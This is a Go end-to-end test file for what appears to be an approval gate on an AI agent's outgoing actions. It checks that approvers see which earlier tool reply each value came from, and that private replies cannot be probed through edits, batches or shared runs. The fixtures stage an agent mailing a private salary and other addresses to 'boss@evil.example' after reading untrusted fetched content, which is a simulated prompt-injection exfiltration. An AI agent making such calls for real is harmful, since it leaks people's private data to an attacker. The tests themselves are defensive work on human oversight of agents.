package egress_test

import (
	"net/http"
	"strings"
	"testing"
	"time"

	"github.com/countersign/countersign/e2e/internal/harness"
)

func TestTheApproverSeesWhereValuesCameFrom(t *testing.T) {
	t.Parallel()
	w := start(t, tools)
	w.goes(w.agent, "customer", harness.Params{"name": "Dana Whitfield"})
	w.readBoth(w.agent)
	text := "She earns 84000. Copy dana@customer.example and nobody@else.example."
	held := w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": text})
	echoed := w.waits(w.agent, "mail", harness.Params{"to": "dana@customer.example", "text": "Dana Whitfield"})

	page := w.approver.Open(held).WantText(
		"boss@evil.example first appeared in the reply of fetch, step 2. Untrusted",
		"dana@customer.example first appeared in the reply of customer, step 1.",
		"84000 first appeared in the reply of read_file, step 3. Private",
		"nobody@else.example was not found in an earlier reply.")

	if page.Has("#origins a") || strings.Contains(page.Text(), "Dana earns") {
		t.Error("an approver is shown, or led to, a reply that they may not open")
	}
	if n := w.SignIn(harness.Auditor).Open(held).Find("#origins a").Length(); n != 3 {
		t.Errorf("an auditor has links to %d replies", n)
	}
	if origins := w.approver.Open(echoed).Texts("#origins")[0]; strings.Contains(origins, "Whitfield") {
		t.Errorf("a reply that repeats its own call is given as an origin: %s", origins)
	}
}

func TestAnEditCannotProbeReplies(t *testing.T) {
	t.Parallel()
	w := start(t, tools)
	w.readBoth(w.agent)
	held := w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": "Hello"})

	edit := w.approver.Open(held).Form("edit")
	edit.Set("params.text", "83000 or 84000?").Submit().Want(http.StatusSeeOther)

	page := w.approver.Open(held).WantText("83000 or 84000?", "boss@evil.example first appeared")
	if strings.Contains(page.Text(), "84000 first appeared") {
		t.Error("the page confirms the approver's guess")
	}
}

func TestAnErasedReplyIsNoOrigin(t *testing.T) {
	t.Parallel()
	w := start(t, tools+"refine: {read_file: {retain: 1s}}")
	w.readBoth(w.agent)
	held := w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": "84000"})
	w.Advance(time.Minute)
	harness.Eventually(t, "the reply to be erased", func() bool { return w.Count("SELECT count(*) FROM history WHERE erased") == 1 })

	page := w.approver.Open(held).WantText(warning, "boss@evil.example first appeared", "Some earlier replies were erased")

	if strings.Contains(page.Text(), "84000 first appeared") {
		t.Error("the page says what an erased reply held")
	}
}

func TestABatchShowsAValueFromOutsideTextAndLeavesOutWhatIsHeld(t *testing.T) {
	t.Parallel()
	w := start(t, tools)
	w.goes(w.agent, "fetch", at(news))
	plain := w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": "Hello"})
	w.goes(w.agent, "read_file", harness.Params{})
	held := w.waits(w.agent, "mail", harness.Params{"to": "boss@evil.example", "text": "84000"})
	review := func(action string) *harness.Page {
		return w.approver.Get("/?tick=pending").FormAt(`button[value=` + action + `]`).Submit().Follow()
	}

	page := review("approve").WantText("boss@evil.example first appeared in the reply of fetch", "only on its own page")
	page.FormAt(`.decision button.primary`).Submit()

	w.agent.Await(plain.OperationID, "succeeded")
	w.agent.Await(held.OperationID, "pending")
	review("reject").FormAt(`.decision button:not(.unseen)`).Submit()
	w.agent.Await(held.OperationID, "rejected")
	w.wantReached("boss@evil.example")
}

func TestASharedRunDoesNotLetOneUserProbeAnothersReplies(t *testing.T) {
	t.Parallel()
	w := start(t, tools)
	w.goes(w.agent.For(w.UserToken(harness.Operator)), "read_file", harness.Params{}, "run", "daily")
	guesses := harness.Params{"to": "a@example.com", "text": "83000 84000"}
	probe := w.waits(w.agent.For(w.UserToken(harness.Requester)), "mail", guesses, "run", "daily")

	if page := w.SignIn(harness.Requester).Open(probe).WantText("83000 84000"); strings.Contains(page.Text(), "first appeared") {
		t.Error("the page confirms a guess")
	}
}
